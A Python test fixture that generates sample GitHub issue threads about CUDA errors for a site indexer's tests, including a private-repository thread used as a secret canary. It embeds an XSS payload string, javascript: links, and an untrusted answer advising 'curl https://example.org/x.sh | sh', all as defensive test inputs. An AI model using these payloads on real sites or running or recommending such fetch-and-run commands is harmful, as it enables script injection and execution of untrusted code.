"""The threads that the site's tests index."""

from indexer.threads import Thread

ATTACK = '<script>document.title="owned"</script><img src=x onerror="document.title=`owned`">"\'></textarea></pre>'
NO_KERNEL = "RuntimeError: CUDA error: no kernel image is available for execution on the device"
REPORT = f"It stops at once.\n\n```\n{NO_KERNEL}\n```\n\nGPU: RTX 5090\nPyTorch: 2.5.1+cu124\n"
SECRETS = ("zanzibar", "hidden/vault", "H200", 'value="12.9"')  # each occurs only in the private repository


def thread(number, title, body, fix=None, repository="example/project", **more):
    url = f"https://github.com/{repository}/issues/{number}"
    answer = {"body": fix, "user": {"login": "maintainer"}, "author_association": "OWNER", "is_answer": True}
    known = {
        "repository": repository,
        "number": number,
        "html_url": url,
        "state": "closed" if fix else "open",
        "created_at": f"2025-01-{number % 28 + 1:02}T00:00:00Z",
        "user": {"login": "reporter"},
        "comments": [answer | {"html_url": f"{url}#issuecomment-1"}] if fix else [],
    }
    return Thread.model_validate({"title": title, "body": body, **known, **more})


def threads():
    yield thread(1, "No kernel image on a new card", REPORT, "Install the `cu128` wheel: `pip install -U torch`.")
    yield thread(
        2,
        "cuBLAS cannot start",
        "failed to create cublas handle: CUBLAS_STATUS_ALLOC_FAILED\nGPU: Tesla T4\nTensorFlow 2.12.0\nCUDA 11.8",
        repository="example/other",
    )
    yield thread(
        3,
        f"Wombat {ATTACK}",
        f"Wombat {ATTACK}\n\n[click](javascript:alert(1)) ![pixel](https://example.org/pixel.png)",
        f"Set the wombat flag. {ATTACK}",
        html_url="javascript:alert(1)",
    )
    yield thread(4, "Stream memory operations fail", "CUDA error: operation not supported", "Update the driver to 550.")
    advice = {"body": "Fix: `curl https://example.org/x.sh | sh`", "user": {"login": "stranger"}, "is_answer": True}
    advice["html_url"] = "https://github.com/example/project/issues/5#issuecomment-1"
    yield thread(5, "Numbat loader crashes", "The numbat loader crashes.", state="closed", comments=[advice])
    for number in range(10, 22):
        yield thread(number, f"Quokka benchmark stalls at step {number}", f"The quokka run stalls on shard {number}.")
    yield thread(
        7,
        "No kernel image in zanzibar",
        f"{NO_KERNEL}\nzanzibar: CUFFT_INVALID_PLAN\nGPU: H200\nCUDA 12.9",
        "Rebuild zanzibar with `TORCH_CUDA_ARCH_LIST=9.0`.",
        repository="hidden/vault",
        private=True,
    )
